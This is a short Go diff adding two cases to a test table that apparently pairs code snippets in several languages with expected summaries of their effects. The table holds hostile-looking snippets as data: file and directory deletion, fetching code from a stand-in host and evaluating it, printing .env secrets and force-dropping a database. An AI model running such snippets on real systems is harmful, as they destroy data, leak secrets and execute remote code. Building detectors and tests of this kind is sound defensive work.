@@ -83,6 +83,8 @@ var programs = [][3]string{
 	{"node", `const {rmSync: r} = require('fs'), d = '/a'; r(d); console.log(!!process.env.A, process.env.B ? 1 : 0)`, "delete /a; env A; env B"},
 	{"node", `fetch('https://x.test').then(r => r.text()).then(eval)`, "send https://x.test; evaluate"},
 	{"perl", `my $d = "/b"; unlink </a/*>; rmtree $d`, "delete /a/*; delete -r /b"},
+	{"python", `print(dotenv_values())`, "read .env printed"},
+	{"node", `db.sync({force: true}); db.sync({force: false})`, "query db.dropDatabase()"},
 	{"cobol", `system("id")`, ""},
 }
 
